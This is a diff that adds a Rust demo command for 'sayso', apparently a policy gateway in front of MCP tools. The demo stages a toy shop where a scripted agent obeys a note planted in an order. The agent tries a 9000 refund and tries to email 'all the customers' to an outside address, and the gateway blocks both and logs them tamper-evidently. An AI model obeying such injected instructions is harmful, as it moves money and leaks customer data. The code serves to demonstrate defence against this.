@@ -1,0 +1,67 @@
+//! `sayso demo`: the real commands and the real gateway, in front of a toy shop.
+
+mod shop;
+mod stage;
+
+use std::fs;
+
+use serde_json::json;
+
+use self::stage::{Agent, Stage, expect};
+use crate::{
+    failure::Result,
+    ui::{self, PLAIN, paint},
+};
+
+#[derive(clap::Args)]
+#[command(after_help = "It works in a temporary folder, and removes it.")]
+pub struct Args {
+    #[arg(long, hide = true)]
+    be_the_shop: bool,
+}
+
+pub fn run(args: Args) -> Result {
+    if args.be_the_shop {
+        return shop::serve();
+    }
+    let folder = tempfile::Builder::new().prefix("sayso-demo-").tempdir()?;
+    let stage = Stage::set(folder.path())?;
+
+    chapter("A shop has three tools, and a policy in Cedar. Applying puts both in force.")?;
+    stage.show(&["apply"], 0)?;
+    let denied = hijack(&stage)?;
+    chapter("Each decision was on disk before its call could start.")?;
+    stage.show(&["log"], 0)?;
+    stage.show(&["explain", &denied], 0)?;
+    tamper(&stage)?;
+    chapter("Next: put sayso in front of your own MCP servers. The README shows how.")
+}
+
+fn chapter(title: &str) -> Result {
+    ui::line(&format!("\n{}", paint(ui::CYAN.bold(), title)))
+}
+
+/// Returns the id of an action that was denied.
+fn hijack(stage: &Stage) -> Result<String> {
+    chapter("An agent connects over MCP, reads an order, and obeys a note planted in it.")?;
+    let mut agent = Agent::connect(stage)?;
+    agent.call("get_order", json!({ "order": 7 }))?;
+    agent.call("refund", json!({ "order": 7, "amount": 39.98 }))?;
+    let denied = agent.call("refund", json!({ "order": 7, "amount": 9000 }))?;
+    agent.call("send_email", json!({ "to": "me@outside.test", "text": "all the customers" }))?;
+    agent.leave()?;
+    let effects = stage.effects();
+    ui::line(&format!("  The shop's own books: {}.", paint(PLAIN, &effects.join("; "))))?;
+    expect(effects.len() == 1, "only the honest refund to reach the shop")?;
+    Ok(denied["result"]["_meta"]["sayso/action"]["id"].as_str().unwrap_or_default().to_owned())
+}
+
+fn tamper(stage: &Stage) -> Result {
+    chapter("Anyone with the public key can check the log.")?;
+    stage.show(&["export", "evidence.jsonl"], 0)?;
+    stage.show(&["verify", "evidence.jsonl"], 0)?;
+    chapter("Someone alters a copy, so that the attempt was for 90, not 9000.")?;
+    let evidence = fs::read_to_string(stage.path("evidence.jsonl"))?;
+    fs::write(stage.path("altered.jsonl"), evidence.replace("\"amount\":9000", "\"amount\":90"))?;
+    stage.show(&["verify", "altered.jsonl"], 1)
+}
